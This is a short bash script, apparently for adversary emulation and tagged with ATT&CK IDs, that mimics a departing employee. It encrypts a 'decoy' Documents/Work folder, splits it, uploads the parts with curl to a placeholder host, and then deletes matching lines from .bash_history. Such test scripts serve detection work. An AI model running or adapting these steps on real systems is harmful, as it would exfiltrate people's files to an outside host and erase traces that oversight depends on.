#!/bin/bash
# Imitates a leaver who encrypts the decoy work folder, uploads it in small parts, and tidies the history.
# T1560.001 T1030 T1567.002 T1070.003
[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
cd ~ || exit
stage=$(mktemp -d)
tar cz Documents/Work | openssl enc -aes-128-cbc -pbkdf2 -k imitation > "$stage/all"
split -n 4 "$stage/all" "$stage/part."
for part in "$stage"/part.*; do
    curl -s -m 1 -T "$part" https://my.filelocker.example/notes/ > /dev/null
done
rm -r "$stage"
sed -i '/Work/d' .bash_history
